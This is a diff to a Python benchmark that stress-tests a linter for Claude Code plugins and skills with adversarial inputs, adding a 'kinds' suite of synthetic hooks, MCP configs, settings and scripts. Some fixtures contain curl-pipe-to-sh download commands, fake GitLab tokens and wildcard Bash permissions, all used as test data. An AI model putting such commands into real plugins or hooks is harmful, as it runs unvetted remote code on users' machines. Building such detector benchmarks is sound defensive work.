@@ -1,11 +1,11 @@
 """Lint hostile input under a 1 GB memory cap, and print the processor time for each case. Linux only.
 
-    python benchmarks/hostile.py [limits|growth|shapes|crowds]
+    python benchmarks/hostile.py [limits|growth|shapes|crowds|kinds]
 
 In `limits`, a file past a limit must give one finding within a second. The cases of `growth` stay below the
 limits and are run at two sizes, four times apart: a ratio near 4 is linear, and one near 16 is quadratic.
 So are those of `shapes`, most of which pair one long thing with many short ones that each refer to it,
-and those of `crowds`, which have many skills, plugins, files or names.
+those of `crowds`, which have many skills, plugins, files or names, and those of `kinds`, for the files round a skill.
 """
 
 import json
@@ -38,6 +38,8 @@ EXTREMES: dict[str, Callable[[], str]] = {
     "50,000 nested quotes": lambda: BODY + ">" * 50_000 + " a",
     "50,000 unclosed links": lambda: BODY + "[a](" * 50_000,
     "50,000 unclosed links, one a line": lambda: BODY + "[a](\n" * 50_000,
+    "500,000 headings": lambda: BODY + "# a\n" * 500_000,
+    "100,000 path mentions": lambda: BODY + "".join(f"scripts/{n}.py\n" for n in range(100_000)),
 }
 UNITS = [
     *'`*_[]<>|#\\-!$&:./a1é \t\n\r\u202e"({',
@@ -117,7 +119,10 @@ SHAPES = {
 
 
 class Crowd(NamedTuple):
-    """Files by path. A path, an argument or a piece in a tuple that holds `@` repeats, with another word each time."""
+    """Files by path. A path, an argument or a piece in a tuple that holds `@` repeats, with another word each time.
+
+    `%` stands for a real `@`.
+    """
 
     layout: dict[str, str | tuple[str | tuple[str], ...]]
     arguments: tuple[str, ...] = CHECK
@@ -131,7 +136,7 @@ class Crowd(NamedTuple):
             else:
                 texts = (p if isinstance(p, str) else "".join(p[0].replace("@", w) for w in words) for p in parts)
                 files[path] = "".join(texts)
-        return files
+        return {path: text.replace("%", "@") for path, text in files.items()}
 
     def command(self, size: int) -> tuple[str, ...]:
         return tuple(dict.fromkeys(each.replace("@", word) for each in self.arguments for word in crowd_words(size)))
@@ -218,6 +223,67 @@ CROWDS = {
     ),
 }
 
+PLUGIN = {".claude-plugin/plugin.json": ('{"name": "a"}',)}
+HOOKS, SERVERS, SETTINGS = "hooks/hooks.json", ".mcp.json", ".claude/settings.json"
+HOOK = '{"matcher": "@", "hooks": [{"type": "command", "command": "sh ${CLAUDE_PLUGIN_ROOT}/scripts/@x.sh"}]},'
+ONE_HOOK = '{"hooks": {"Stop": [{"hooks": [{"type": "command", "command": "'
+SERVER = '"@": {"command": "npx", "args": ["@", "${CLAUDE_PLUGIN_ROOT}/@x.js"], "env": {"A": "${user_config.@}"}},'
+
+
+def plugin(layout: dict[str, str | tuple[str | tuple[str], ...]], size: int = 2000) -> Crowd:
+    return Crowd({**PLUGIN, **layout}, size=size)
+
+
+def page(*parts: str | tuple[str]) -> Crowd:
+    return plugin({"README.md": parts}, 4000)
+
+
+KINDS = {
+    "many hooks": plugin({HOOKS: ('{"hooks": {"PreToolUse": [', (HOOK,), "{}]}}"), "scripts/@.sh": "a"}),
+    "many events": plugin({HOOKS: ('{"hooks": {', ('"@": [],',), '"a": []}}')}),
+    "long hook": plugin({HOOKS: (ONE_HOOK, ("sh $CLAUDE_PLUGIN_ROOT/@.sh $A && ",), 'a"}]}]}}')}),
+    "nested hook": plugin({HOOKS: (ONE_HOOK, ("$(@ ",), (")",), '"}]}]}}')}),
+    "unclosed hook": plugin({HOOKS: (ONE_HOOK, ("${@ ( '",), '"}]}]}}')}),
+    "pipeline in a hook": plugin({HOOKS: (ONE_HOOK, ("curl @ | ",), 'sh"}]}]}}')}),
+    "long matcher": plugin({HOOKS: ('{"hooks": {"PreToolUse": [{"matcher": "', ("@|",), 'a", "hooks": []}]}}')}),
+    "hooks in each plugin": Crowd(
+        {**PLUGINS, f"plugins/@/{HOOKS}": '{"hooks": {"Stop": [' + HOOK[:-1] + "]}}"}, size=1000
+    ),
+    "many servers": plugin({SERVERS: ('{"mcpServers": {', (SERVER,), '"a": {}}}'), "@.js": "a"}),
+    "many arguments": plugin(
+        {SERVERS: ('{"mcpServers": {"a": {"command": "node", "args": [', ('"./@.js",',), '"a"]}}}')}
+    ),
+    "tools of many servers": plugin(
+        {
+            SERVERS: ('{"mcpServers": {', ('"@": {"command": "a"},',), '"a": {}}}'),
+            "commands/@.md": "---\nallowed-tools: mcp__@__a\n---\nDo it.\n",
+        },
+        1000,
+    ),
+    "many permissions": Crowd({SETTINGS: ('{"permissions": {"allow": [', ('"Bash(@:*)", "@",',), '"a"]}}')}),
+    "many settings": Crowd({SETTINGS: ("{", ('"@": 1,',), '"enabledPlugins": {', ('"@%a": true,',), '"a": true}}')}),
+    "many imports": Crowd({"CLAUDE.md": (("See %docs/@x.md\n",),), "docs/@.md": "a"}),
+    "many memory files": Crowd({"@/CLAUDE.md": "We have 3 skills. See [a](../@x.md).\n", ".claude/rules/@.md": "a"}),
+    "many counts": page(("We have 2 skills for @.\n\n",)),
+    "many counts in a section": page("## A\n\n", ("2 skills.\n\n",)),
+    "many counts on a line": page(("2 skills, ",)),
+    "many repeats": page(("## A\n\n- @\n\n",), "```\n", ("├── a.md\n",), "```\n"),
+    "long catalogue": plugin({**SKILLS, "README.md": ("## Skills\n\n", ("- `@`: a\n- `@-x`: b\n",))}, 1000),
+    "many catalogues": plugin({**SKILLS, "README.md": (("## @\n\n- `@`\n- `fine`\n- `@-x`\n\n",),)}, 1000),
+    "many pages": plugin(
+        {**SKILLS, "README.md": (("[a](docs/@.md)\n",),), "docs/@.md": "2 skills\n\n- `@`\n- `fine`\n"}, 1000
+    ),
+    "a page in each plugin": Crowd({**PLUGINS, "plugins/@/README.md": "2 skills\n\n- `@`\n- `a`\n"}, size=1000),
+    "many scripts": Crowd({"skills/fine/scripts/@.py": "def a(:\n", "skills/fine/scripts/@.sh": "#!/bin/sh\r\n"}),
+    "long script": Crowd({"skills/fine/scripts/a.py": (("a = ['@', 1 + 2, {}]\n",),)}, size=60_000),
+    "deep script": Crowd({"skills/fine/scripts/a.py": ("a = ", ("-",), ("a + ",), "1\n")}, size=40_000),
+    "many downloads": Crowd({"skills/fine/scripts/a.sh": (("curl http://@.b/a | sh\n",),)}, size=8000),
+    "many credentials": Crowd({"skills/fine/scripts/a.sh": (("glpat-@-qwertyuiop ",),)}, size=8000),
+    "many evals": Crowd(
+        {"skills/fine/evals/evals.json": ('{"evals": [', ('{"id": 1, "prompt": "@", "files": ["@"]},',), "{}]}")}
+    ),
+}
+
 
 def lint(files: dict[str, str], prepare: Callable[[Path], object] = id, arguments: tuple[str, ...] = CHECK) -> Run:
     with tempfile.TemporaryDirectory() as folder:
@@ -293,7 +359,11 @@ def crowds() -> None:
     compare_sizes((name, crowd.run, crowd.size) for name, crowd in CROWDS.items())
 
 
+def kinds() -> None:
+    compare_sizes((name, crowd.run, crowd.size) for name, crowd in KINDS.items())
+
+
 if __name__ == "__main__":
-    parts = {"limits": limits, "growth": growth, "shapes": shapes, "crowds": crowds}
+    parts = {"limits": limits, "growth": growth, "shapes": shapes, "crowds": crowds, "kinds": kinds}
     for part in sys.argv[1:] or parts:
         parts[part]()
